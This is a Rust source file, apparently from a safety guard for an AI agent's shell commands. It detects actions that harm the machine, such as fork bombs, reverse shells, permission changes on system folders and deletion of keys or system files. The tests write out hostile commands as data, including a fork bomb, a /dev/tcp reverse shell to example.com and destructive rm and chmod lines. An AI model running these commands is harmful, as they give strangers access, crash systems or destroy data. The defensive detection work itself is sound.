//! Harm to the machine that no row of the table can tell, since it lies in a path or in the shape of a line.

use guard_kit::{
    Extent, Folders, Objection, Touch, WordList, below_in_any_case, could_cover, is_within, quoted, short_form,
};
use wasmhook_sdk::Access;
use wasmhook_shell::{ANY_DEPTH, Command, Output, Place, UNKNOWN};

use crate::deletes::{SYSTEM_TEMP, is_temporary, macos_temp_around, wipes};
use crate::objection;
use crate::shell_names::is_shell;
use crate::tools::MACHINE;

/// The folders below `/` that the system is made of. These tables are in lower case, since macOS ignores case.
const SYSTEM_FOLDERS: WordList =
    WordList("bin boot dev etc home lib lib64 opt root sbin usr var applications library system users volumes");
/// Any change to one of these can give a stranger access, or lock the person out.
const ACCESS_FILES: [&str; 5] = [
    "/etc/passwd",
    "/etc/shadow",
    "/etc/group",
    "/etc/sudoers",
    "/etc/sudoers.d",
];
const SYSTEM_FILES: [&str; 7] = [
    "/etc/fstab",
    "/etc/hosts",
    "/etc/crontab",
    "/etc/ssh/sshd_config",
    "/boot",
    "/proc/sysrq-trigger",
    "/dev/mem",
];
const SYSTEM_PROGRAMS: [&str; 7] = ["/bin", "/sbin", "/lib", "/lib64", "/usr/bin", "/usr/sbin", "/usr/lib"];
/// Below the home folder.
const PERSONAL_FILES: WordList = WordList(
    ".bashrc .bash_profile .zshrc .zprofile .zshenv .zlogin .zlogout .profile .gitconfig .netrc .bash_history \
     .zsh_history .zhistory .ssh/config .aws/credentials .aws/config .kube/config",
);

const FORK_BOMB: &str = "is a function that starts copies of itself without end, which would bring the machine down.";
const REMOTE_SHELL: &str = "would give whoever is at the other end a shell on this machine.";

pub fn check(command: &Command, touched: &[Touch], folders: &Folders) -> Option<Objection> {
    if command.is_recursion && command.output == Output::Pipe {
        return Some(objection(MACHINE, command, FORK_BOMB));
    }
    if is_shell(command.program()) && touched.iter().any(|touch| touch.path.starts_with("/dev/tcp/")) {
        return Some(objection(MACHINE, command, REMOTE_SHELL));
    }
    if command.place == Place::Container {
        return None;
    }
    if let Some(harm) = harm_by_arguments(command) {
        return Some(objection(MACHINE, command, harm));
    }
    // Nearly every path lies in the project, and is ruled out for little fuel.
    let project = folders
        .project
        .as_deref()
        .filter(|project| is_own_folder(project, folders));
    for touch in touched
        .iter()
        .filter(|touch| touch.access != Access::Read && !touch.is_fallback)
    {
        if !project.is_some_and(|project| is_within(&touch.path, project))
            && let Some(harm) = harm(command, touch, folders)
        {
            return Some(Objection {
                path: Some(touch.path.clone()),
                ..objection(MACHINE, command, &format!("{harm}: {}.", quoted(&touch.path)))
            });
        }
    }
    None
}

fn harm_by_arguments(command: &Command) -> Option<&'static str> {
    match (command.program(), command.args()) {
        ("kill", [_, .., last]) if last.text() == "-1" => Some("would end every process of the account."),
        // The old jobs would be an unknown part of its input.
        ("crontab", [dash])
            if dash.text() == "-" && command.stdin.as_ref().is_some_and(|jobs| jobs.known().is_some()) =>
        {
            Some(
                "would replace all of the account's scheduled jobs. To add one, use `(crontab -l; echo JOB) | crontab -`.",
            )
        }
        _ => None,
    }
}

/// An agent can be started in the home folder, or at the root.
fn is_own_folder(project: &str, folders: &Folders) -> bool {
    project != "/" && folders.home.as_deref() != Some(project)
}

fn harm(command: &Command, touch: &Touch, folders: &Folders) -> Option<&'static str> {
    if touch.path.starts_with(UNKNOWN) {
        return None;
    }
    let path = &short_form(&touch.path).to_ascii_lowercase();
    let is_in = |folders: &[&str]| folders.iter().any(|folder| is_within(path, folder));
    let in_home = below_home(path, folders).and_then(|rest| rest.strip_prefix('/'));
    if matches!(command.program(), "chmod" | "chown" | "chgrp") {
        let takes_all = (touch.extent == Extent::Recursive || path == "/" || is_in(&SYSTEM_PROGRAMS))
            && is_whole_area(path, folders);
        return (takes_all || is_in(&ACCESS_FILES)).then_some(
            "would change permissions that the system or the account depends on, with no record of the old ones",
        );
    }
    if is_in(&ACCESS_FILES) || in_home == Some(".ssh/authorized_keys") && command.program() != "touch" {
        return Some("would change who can get into this machine");
    }
    let moves_away = command.program() == "mv" && touch.access == Access::Delete;
    if (moves_away || touch.destroys && touch.access == Access::Delete) && is_whole_area(path, folders) {
        return Some("would take away files that the system or the account depends on");
    }
    if moves_away && is_in(&SYSTEM_PROGRAMS) {
        return Some("would take away a program or a library of the system");
    }
    if !touch.destroys {
        return None;
    }
    if touch.access == Access::Delete
        && folders
            .temp
            .as_deref()
            .into_iter()
            .chain(SYSTEM_TEMP)
            .chain(macos_temp_around(&touch.path))
            .any(|temp| empties(&touch.path, temp))
    {
        return Some("would delete every program's temporary files, and not only those of this work");
    }
    let is_personal = in_home.is_some_and(|name| PERSONAL_FILES.contains(name) || is_key(name, touch));
    let is_system = is_in(&SYSTEM_FILES) || (touch.access == Access::Delete && is_in(&SYSTEM_PROGRAMS));
    if is_personal || is_system {
        return Some("would delete or replace a file of the system or the account, with no copy");
    }
    if touch.access == Access::Delete
        && path.ends_with("/*")
        && touch.extent == Extent::Single
        && !is_temporary(&touch.path, folders)
        && folders.tree_around(&touch.path).is_none()
    {
        return Some("would delete every file of a folder outside the project");
    }
    None
}

fn below_home<'a>(path: &'a str, folders: &Folders) -> Option<&'a str> {
    below_in_any_case(path, short_form(folders.home.as_deref()?))
}

/// The home folder, its `Library`, the root or one of the system's folders, or all that is in one.
fn is_whole_area(path: &str, folders: &Folders) -> bool {
    let folder = path.trim_end_matches(['*', '/', ANY_DEPTH]);
    let is_whole = folder.len() == path.len() || path[folder.len()..].starts_with('/');
    let is_system = folder.is_empty()
        || SYSTEM_PROGRAMS.contains(&folder)
        || folder
            .strip_prefix('/')
            .is_some_and(|name| SYSTEM_FOLDERS.contains(name));
    is_whole && (is_system || matches!(below_home(folder, folders), Some("" | "/library")))
}

fn empties(path: &str, temp: &str) -> bool {
    is_within(path, temp) && wipes(path, temp)
}

fn is_key(name: &str, touch: &Touch) -> bool {
    let is_login_keychain = could_cover(name, "library/keychains/login.keychain-db");
    let holds_keys = could_cover(name, ".ssh/id_rsa") || name.starts_with(".gnupg/") || is_login_keychain;
    (touch.access == Access::Delete && holds_keys) || (name.starts_with(".ssh/id_") && !touch.path.ends_with(".pub"))
}

#[cfg(test)]
mod tests {
    use guard_kit::{Folders, touches};

    use crate::testing::Outcome::{self, Passed, Stopped};
    use crate::testing::commands;

    /// `HOME` stands for the home folder.
    #[track_caller]
    fn check(expected: Outcome, lines: &[&str]) {
        let folders = Folders::assumed("/home/dev", "/tmp", "/shop");
        for line in lines {
            let commands = commands(&line.replace("HOME", "/home/dev"));
            let objection = commands
                .iter()
                .find_map(|command| super::check(command, &touches(command), &folders));
            assert_eq!(Outcome::of(objection), expected, "{line}");
        }
    }

    #[test]
    fn permissions() {
        check(
            Stopped,
            &[
                "chmod -R 777 HOME",
                "sudo chown -R me /usr",
                "chmod -R a+w /*",
                "chmod 666 /etc/shadow",
            ],
        );
        check(
            Passed,
            &[
                "chmod -R 777 .",
                "chmod 700 HOME",
                "chown -R me HOME/.npm",
                "chown -R me /usr/local/lib",
            ],
        );
    }

    #[test]
    fn files_of_the_system_and_the_account() {
        check(
            Stopped,
            &[
                "echo a > HOME/.bashrc",
                "rm HOME/.ssh/*",
                "rm -f HOME/*",
                "echo a >> /etc/sudoers",
                "mv /etc /a",
            ],
        );
        check(
            Stopped,
            &[
                "rm /usr/bin/python3",
                "cat a >> HOME/.ssh/authorized_keys",
                "rm -rf /tmp/*",
            ],
        );
        check(
            Passed,
            &[
                "echo a >> HOME/.bashrc",
                "rm HOME/a*",
                "echo a >> /etc/hosts",
                "cp a /usr/bin",
                "mv a HOME",
            ],
        );
        check(
            Passed,
            &[
                "rm -rf /tmp/a*",
                "find /tmp -name '*.o' -delete",
                "docker exec a rm -rf /tmp/*",
            ],
        );
    }

    #[test]
    fn shapes_of_a_line() {
        check(Stopped, &["kill -9 -1", "kill -- -1", "echo '* * * * * a' | crontab -"]);
        check(
            Passed,
            &["kill -9 -1234", "kill -1 42", "(crontab -l; echo a) | crontab -"],
        );
        check(Stopped, &[":(){ :|:& };:", "bash -i >& /dev/tcp/example.com/9000 0>&1"]);
        check(
            Passed,
            &["f() { f; }; f", "f() { a; }; f | f", "echo > /dev/tcp/localhost/80"],
        );
    }

    #[test]
    fn the_places_of_macos() {
        check(
            Stopped,
            &[
                "echo a >> /private/etc/sudoers",
                "chmod -R 777 /System/Volumes/Data",
                "chown -R me /volumes",
                "mv HOME/Library a",
                "echo a > /Home/Dev/.ZSHRC",
                "echo a > HOME/.zlogin",
                "rm HOME/Library/Keychains/*",
                "rm -rf /var/folders/zz/abc/T/*",
            ],
        );
        check(
            Passed,
            &[
                "echo a >> /private/etc/hosts",
                "chown -R me /opt/homebrew",
                "chmod -R u+w HOME/Library/Caches",
                "cp -R a.app /Applications",
                "rm /private/tmp/a/*",
            ],
        );
    }
}
